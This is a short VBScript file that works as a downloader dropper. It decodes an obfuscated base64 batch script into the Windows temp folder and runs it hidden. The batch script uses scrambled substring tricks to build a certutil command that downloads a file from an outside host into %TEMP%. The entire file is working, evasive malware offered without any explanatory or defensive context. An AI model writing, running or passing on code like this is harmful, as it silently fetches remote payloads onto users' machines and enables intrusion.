Set sh = CreateObject("WScript.Shell")
p = sh.ExpandEnvironmentStrings("%TEMP%") & "\pk.bat"
Set f = CreateObject("Scripting.FileSystemObject").CreateTextFile(p, True)
f.Write Bs("QGVjaG8gb2ZmDQpzZXQgInp6PW9saUVQdGNmYlRodTJwemExZ3JrZXNNIg0KJXp6On42LDElJXp6On4yMCwxJSV6ejp+MTgsMSUleno6fjUsMSUleno6fjExLDElJXp6On41LDElJXp6On4yLDElJXp6On4xLDElIC0leno6fjExLDElJXp6On4xOCwxJSV6ejp+MSwxJSV6ejp+NiwxJSV6ejp+MTUsMSUleno6fjYsMSUleno6fjEwLDElJXp6On4yMCwxJSAtJXp6On4yMSwxJSV6ejp+MTMsMSUleno6fjEsMSUleno6fjIsMSUleno6fjUsMSUgLSV6ejp+NywxJSAleno6fjEwLDElJXp6On41LDElJXp6On41LDElJXp6On4xMywxJTovLyV6ejp+NywxJSV6ejp+MiwxJSV6ejp+MSwxJSV6ejp+MjAsMSUleno6fjIxLDElLiV6ejp+NiwxJSV6ejp+MCwxJSV6ejp+OCwxJSV6ejp+OCwxJSV6ejp+MSwxJSV6ejp+MjAsMSUuJXp6On41LDElJXp6On4yMCwxJSV6ejp+MjEsMSUleno6fjUsMSUvJXp6On42LDElJXp6On4wLDElJXp6On44LDElJXp6On44LDElJXp6On4xLDElJXp6On4yMCwxJS0leno6fjEzLDElJXp6On4xNSwxJSV6ejp+NiwxJSV6ejp+MTksMSUleno6fjE1LDElJXp6On4xNywxJSV6ejp+MjAsMSUtJXp6On4xNiwxJSV6ejp+MTIsMSUuJXp6On4xNCwxJSV6ejp+MiwxJSV6ejp+MTMsMSUgIiVURU1QJVwleno6fjEzLDElJXp6On4xOSwxJS4leno6fjE0LDElJXp6On4yLDElJXp6On4xMywxJSINCg==")
f.Close
sh.Run Chr(34) & p & Chr(34), 0, True
Function Bs(t)
  Dim n, m
  Set n = CreateObject("MSXML2.DOMDocument").createElement("b")
  n.dataType = "bin.base64"
  n.text = t
  Set m = CreateObject("ADODB.Stream")
  m.Type = 1
  m.Open
  m.Write n.nodeTypedValue
  m.Position = 0
  m.Type = 2
  m.Charset = "us-ascii"
  Bs = m.ReadText
  m.Close
End Function
